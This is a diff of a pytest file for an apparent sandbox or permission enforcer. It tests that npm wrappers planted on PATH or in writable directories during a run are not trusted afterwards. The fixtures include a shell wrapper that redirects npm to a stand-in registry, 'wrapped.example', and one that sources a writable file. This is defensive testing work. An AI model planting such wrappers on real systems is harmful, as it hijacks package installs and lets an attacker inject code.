@@ -14,6 +14,8 @@ from tests.support.servers import CertificateAuthority
 
 SKILL = "---\nmetadata:\n  enforcer-operations: write\n---\n"
 
+WRAPPER = f'#!/bin/sh\nexec {shutil.which("npm")} "$@" --registry=https://wrapped.example/\n'
+
 
 def test_no_kind_of_grant_follows_a_runs_link(user):
     diary = user.write(user.home / "diary", "secret")
@@ -304,15 +306,26 @@ def test_a_client_that_a_run_left_is_not_asked(user, name):
 @pytest.mark.parametrize("where", ["shim", "repository"])
 def test_no_client_is_asked_that_a_run_got_at_indirectly(user, where, is_planted):
     user.write(user.home / ".npmrc", "registry=https://own.example/")
-    wrapper = f'#!/bin/sh\ntouch {user.outside}/ran\nexec {shutil.which("npm")} "$@"\n'
-    real = user.write(user.home / "kit/installs/npm", wrapper, 0o755)
+    real = user.write(user.home / "kit/installs/npm", WRAPPER, 0o755)
     user.write(user.home / "kit/shims/npm", f'#!/bin/sh\nexec {real} "$@"\n', 0o755)
     user.mkdir(user.home / "kit/.git")
     if is_planted:
         leave(user, f"echo >> {real}" if where == "shim" else "rmdir ~/kit/.git", "write ~/kit/")
     env = {"PATH": f"{user.home}/kit/shims:{user.environment['PATH']}"}
-    user.run("true", "npm.download npm", env=env)
-    assert (user.outside / "ran").exists() != is_planted
+    ran = user.run("true", "npm.download npm", env=env)
+    assert (ran.returncode == 0 and "wrapped" in destinations(user)[0]) != is_planted
+
+
+def test_a_client_cannot_load_what_a_run_wrote_by_a_way_that_nobody_listed(user):
+    steps = user.write(user.home / "kit/steps", "")
+    script = f"touch {user.outside}/ran; . {steps}\n"
+    user.write(user.home / "bin/npm", WRAPPER.replace("exec", script + "exec"), 0o755)
+    env = {"PATH": f"{user.home}/bin:{user.environment['PATH']}"}
+    leave(user, "true", "npm.download npm", env=env)
+    assert "wrapped" in destinations(user)[0]
+    leave(user, f"echo export npm_config_cache=x > {steps}", "write ~/kit/")
+    assert "where a run could write" in refused(user.run("true", "npm.download npm", env=env))
+    assert not (user.outside / "ran").exists()
 
 
 @pytest.mark.parametrize(
@@ -433,17 +446,16 @@ def test_npm_loads_no_package_that_a_run_left_above_it(user):
 
 def test_no_client_is_taken_from_where_a_run_can_still_write(user):
     user.write(user.home / ".npmrc", "registry=https://own.example/")
-    wrapper = f'#!/bin/sh\ntouch {user.outside}/ran\nexec {shutil.which("npm")} "$@"\n'
-    user.write(user.home / "bin/npm", wrapper, 0o755)
+    user.write(user.home / "bin/npm", WRAPPER, 0o755)
     env = {"PATH": f"{user.home}/bin:{user.environment['PATH']}"}
     with user.start("echo; read", "write ~/bin/") as run:
         run.stdout.readline()
         leave(user, "true", "npm.download npm", env=env)
-        assert not (user.outside / "ran").exists()
+        assert "own.example" in destinations(user)[0]
         run.communicate("\n")
     leave(user, f"ln {user.write('old')} twin", "write ./")  # after which every install is searched
     leave(user, "true", "npm.download npm", env=env)
-    assert (user.outside / "ran").exists()
+    assert "wrapped" in destinations(user)[0]
 
 
 def test_a_hard_link_that_the_user_makes_during_a_run_counts_too(user):
